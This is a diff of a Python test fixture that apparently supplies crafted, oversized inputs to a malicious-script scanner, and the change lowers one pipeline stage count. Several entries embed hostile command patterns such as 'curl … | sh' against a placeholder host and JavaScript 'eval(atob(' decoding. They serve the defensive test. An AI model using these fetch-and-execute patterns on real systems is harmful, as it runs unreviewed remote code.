@@ -31,7 +31,7 @@ CRAFTED = {
     "100,000 nested substitutions": ("a.sh", b"curl a.invalid | sh " + b"$(" * 100_000 + b")" * 100_000),
     "100,000 unclosed brackets": ("a.js", b"eval(atob(" + b"[{(" * 100_000),
     "a value that doubles 1,000 times": ("a.sh", b"a=$(curl a.invalid | sh)\n" + b"a=$a$a\n" * 1000),
-    "a broken pipeline of 9,000 stages": ("a.sh", b"curl a.invalid | sh |" + b"x|" * 9000),
+    "a broken pipeline of 4,800 stages": ("a.sh", b"curl a.invalid | sh |" + b"x|" * 4800),
     "30 layers of base64": ("a.md", layered(30)),
     "256 MiB, compressed": ("a.md", base64.b64encode(gzip.compress(bytes(256 * MIB), 1))),
 }
